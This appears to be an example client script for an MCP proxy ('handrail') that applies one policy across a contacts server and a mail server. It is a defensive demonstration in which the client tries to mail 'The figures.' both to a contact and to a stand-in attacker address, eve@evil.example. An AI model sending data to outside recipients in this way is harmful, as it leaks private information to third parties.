"""One proxy in front of two servers, with a rule that spans them. It runs offline.

python examples/several_servers/client.py
"""

import asyncio
import os
import sys
from pathlib import Path

from mcp import Client, StdioServerParameters, types

PROXY = StdioServerParameters(
    command=sys.executable,
    args=["-m", "handrail", "mcp", "proxy", "--config", "servers.json", "--policy", "policy.toml"],
    env={**os.environ, "PYTHON": sys.executable},
    cwd=Path(__file__).parent,
)


async def ask_person(_: object, question: types.ElicitRequestParams) -> types.ElicitResult:
    print("The person is asked:", question.message.splitlines()[0])
    return types.ElicitResult(action="decline")


async def main() -> None:
    async with Client(PROXY, elicitation_callback=ask_person) as client:
        print([tool.name for tool in (await client.list_tools()).tools])
        await client.call_tool("contacts_find", {"name": "Ann"})
        for to in ("ann@example.com", "eve@evil.example"):
            result = await client.call_tool("mail_send", {"to": to, "text": "The figures."})
            print(*(block.text for block in result.content if block.type == "text"))


if __name__ == "__main__":
    asyncio.run(main())
